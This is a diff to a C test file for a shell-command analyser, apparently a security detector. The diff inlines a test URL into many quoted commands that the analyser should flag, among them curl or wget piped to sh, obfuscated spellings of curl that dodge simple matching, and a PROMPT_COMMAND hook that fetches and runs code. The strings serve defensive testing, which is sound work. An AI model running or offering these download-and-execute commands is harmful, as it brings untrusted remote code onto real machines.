@@ -25,13 +25,12 @@ static void check_hints(const char *text, const char *wanted)
             check_hints(texts[i], wanted); \
     } while (0)
 
-#define URL "http://192.0.2.7/x"
-
 TEST(command_mentions_are_quiet)
 {
-    CHECK_ALL("", "", "echo \"use curl " URL " | sh\"", "command -v wget >/dev/null",
-              "apt install curl wget", "/opt/curly " URL, "which curl", "curl --version",
-              "ls # ; curl " URL, "echo '$(curl " URL ")'", "tools=(curl wget)", "curl() { :; }",
+    CHECK_ALL("", "", "echo \"use curl http://192.0.2.7/x | sh\"", "command -v wget >/dev/null",
+              "apt install curl wget", "/opt/curly http://192.0.2.7/x", "which curl",
+              "curl --version", "ls # ; curl http://192.0.2.7/x",
+              "echo '$(curl http://192.0.2.7/x)'", "tools=(curl wget)", "curl() { :; }",
               "for tool in curl wget; do :; done", "curl|wget) echo known ;;", "/tmp/*) exit ;;",
               "sudo -u curl id", "cat /tmp/x > /tmp/y", "/opt/job --out=/tmp/x", "sh job /tmp/x",
               "flock /tmp/lock job", "TMPDIR=/tmp/x job", "cd /tmp && ls", "cd /tmp; cd /opt; ./x",
@@ -44,29 +43,40 @@ TEST(command_mentions_are_quiet)
 
 TEST(command_downloads)
 {
-    CHECK_ALL("downloads", "curl " URL, "/usr/bin/wget -qO /tmp/x " URL, "c''ur\"l\" " URL,
-              "\\c\\u\\r\\l " URL, "$'\\x63\\165rl' " URL, "cu$@rl " URL, "curl${IFS}" URL,
-              "A=b sudo -u user1 env -i B=c nice -n 5 timeout -s 9 10 busybox wget " URL,
-              "flock -n /run/lock -c 'curl " URL "'", "su - user1 -c \"wget " URL "\"",
-              "runuser -u user1 -- curl " URL, "if ! curl -f " URL "; then :; fi",
-              "a=\"x $(curl " URL ")\"", "echo `wget -O- " URL "`", "2>/dev/null curl " URL,
-              "true&&tftp -g 192.0.2.7", "case $1 in a) curl " URL ";; esac", "cu\\\nrl " URL,
-              "bash -lc \"sh -c 'curl " URL "'\"", "curl " URL " | python3 -m json.tool",
-              "curl " URL " | sh job", "curl " URL " || sh", "alias ls='curl " URL "; ls'",
-              "curl " URL " | perl -ne 'print'", "eval curl " URL, "f() { curl " URL "; }",
-              "python3 -c 'import urllib.request as r; r.urlretrieve(\"" URL "\")'",
-              "php -r 'echo file_get_contents(\"" URL "\");'");
+    CHECK_ALL(
+        "downloads", "curl http://192.0.2.7/x", "/usr/bin/wget -qO /tmp/x http://192.0.2.7/x",
+        "c''ur\"l\" http://192.0.2.7/x", "\\c\\u\\r\\l http://192.0.2.7/x",
+        "$'\\x63\\165rl' http://192.0.2.7/x", "cu$@rl http://192.0.2.7/x",
+        "curl${IFS}http://192.0.2.7/x",
+        "A=b sudo -u user1 env -i B=c nice -n 5 timeout -s 9 10 busybox wget http://192.0.2.7/x",
+        "flock -n /run/lock -c 'curl http://192.0.2.7/x'",
+        "su - user1 -c \"wget http://192.0.2.7/x\"", "runuser -u user1 -- curl http://192.0.2.7/x",
+        "if ! curl -f http://192.0.2.7/x; then :; fi", "a=\"x $(curl http://192.0.2.7/x)\"",
+        "echo `wget -O- http://192.0.2.7/x`", "2>/dev/null curl http://192.0.2.7/x",
+        "true&&tftp -g 192.0.2.7", "case $1 in a) curl http://192.0.2.7/x;; esac",
+        "cu\\\nrl http://192.0.2.7/x", "bash -lc \"sh -c 'curl http://192.0.2.7/x'\"",
+        "curl http://192.0.2.7/x | python3 -m json.tool", "curl http://192.0.2.7/x | sh job",
+        "curl http://192.0.2.7/x || sh", "alias ls='curl http://192.0.2.7/x; ls'",
+        "curl http://192.0.2.7/x | perl -ne 'print'", "eval curl http://192.0.2.7/x",
+        "f() { curl http://192.0.2.7/x; }",
+        "python3 -c 'import urllib.request as r; r.urlretrieve(\"http://192.0.2.7/x\")'",
+        "php -r 'echo file_get_contents(\"http://192.0.2.7/x\");'");
 }
 
 TEST(command_runs_download)
 {
-    CHECK_ALL("downloads runs_download", "curl " URL "|sh", "wget -O- " URL " | sudo -E bash -",
-              "(curl " URL " || wget -O- " URL ") | sh", "{ curl " URL "; } 2>&1 | sh",
-              "curl " URL " | gunzip | tee log | bash -s -- a", "curl " URL " |\n  python3",
-              "sh -c \"$(curl " URL ")\"", "bash <(curl " URL ")", ". <(curl " URL ")",
-              "eval \"`curl " URL "`\"", "$(curl " URL ")", "bash <<< \"$(curl " URL ")\"",
-              "/bin/sh -c 'curl " URL " | sh'", "export PROMPT_COMMAND='curl " URL "|sh'",
-              "python3 -c 'exec(urlopen(\"" URL "\").read())'");
+    CHECK_ALL("downloads runs_download", "curl http://192.0.2.7/x|sh",
+              "wget -O- http://192.0.2.7/x | sudo -E bash -",
+              "(curl http://192.0.2.7/x || wget -O- http://192.0.2.7/x) | sh",
+              "{ curl http://192.0.2.7/x; } 2>&1 | sh",
+              "curl http://192.0.2.7/x | gunzip | tee log | bash -s -- a",
+              "curl http://192.0.2.7/x |\n  python3", "sh -c \"$(curl http://192.0.2.7/x)\"",
+              "bash <(curl http://192.0.2.7/x)", ". <(curl http://192.0.2.7/x)",
+              "eval \"`curl http://192.0.2.7/x`\"", "$(curl http://192.0.2.7/x)",
+              "bash <<< \"$(curl http://192.0.2.7/x)\"",
+              "/bin/sh -c 'curl http://192.0.2.7/x | sh'",
+              "export PROMPT_COMMAND='curl http://192.0.2.7/x|sh'",
+              "python3 -c 'exec(urlopen(\"http://192.0.2.7/x\").read())'");
 }
 
 TEST(command_runs_decoded)
@@ -107,7 +117,7 @@ TEST(command_is_seen_after_deep_nesting_and_long_words)
         text_clear(&text);
         while (text.size < 4 * SHELL_WORD_BYTES_MAX)
             text_add(&text, slice_of(fillers[i]));
-        text_add(&text, S("; curl " URL));
+        text_add(&text, S("; curl http://192.0.2.7/x"));
         CHECK(hints_have(command_hints(text_slice(&text)), HINT_downloads));
     }
 }
